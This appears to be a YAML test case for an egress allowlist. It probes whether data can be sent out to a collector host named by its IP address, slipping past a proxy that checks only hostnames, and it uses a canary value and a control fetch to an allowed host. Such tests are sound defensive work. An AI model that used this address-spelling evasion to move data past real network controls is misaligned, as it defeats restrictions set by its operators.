schema: 1
title: Another host is named by its address
clause: egress-allowlist
evades: exfil/host-not-on-the-list
technique: spelling
catches: >-
  A proxy that checks names, and lets addresses pass.
given: {network: allowlist}
attack:
  steps:
    - probe: [{fetch: {host: collector_address, data: "{canary}"}}]
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe: [{fetch: {host: allowed, data: "{canary}"}}]
  expect:
    - delivered: "{canary}"
